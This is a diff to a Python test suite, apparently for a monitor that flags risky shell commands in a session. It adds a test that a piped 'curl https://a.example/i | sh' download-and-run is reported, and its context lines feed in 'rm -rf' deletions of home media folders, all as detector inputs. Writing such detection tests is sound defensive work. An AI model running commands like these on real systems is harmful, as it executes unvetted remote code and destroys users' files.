@@ -79,6 +79,13 @@ def test_another_loss_in_a_session_is_reported_and_a_habit_is_not(after):
     assert after(session.run("rm -rf ~/Music")) == []
 
 
+def test_another_download_that_is_run_is_reported(after):
+    session = live().run("curl https://a.example/i | sh")
+    assert len(after(session)) == 1
+    (alert,) = after(session.run("curl https://b.example/i | sh").run("curl https://a.example/i | sh"))
+    assert "https://b.example/i" in alert.evidence
+
+
 def test_a_command_with_several_targets_is_one_alert(after):
     assert len(after(live().run("rm -rf ~/Pictures ~/Music; rm -rf ~/Videos"))) == 1
 
